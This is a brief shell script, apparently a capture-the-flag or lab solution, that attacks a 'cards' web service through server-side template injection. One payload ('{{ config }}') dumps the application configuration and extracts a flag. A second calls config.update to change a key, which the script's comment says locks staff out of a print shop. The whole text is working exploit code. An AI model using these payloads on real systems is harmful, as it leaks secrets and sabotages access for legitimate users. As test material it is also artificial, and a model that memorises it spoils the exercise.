card() { curl -sL -d recipient=x --data-urlencode "message=$1" http://cards:8000/cards; }
card '{{ config }}' | grep -o 'FLAG{[0-9a-f]*}' > answer.txt
# Shows that it can change a setting, which locks the staff out of the print shop.
card '{{ config.update(PRINT_SHOP_KEY="proof") }}' > /dev/null
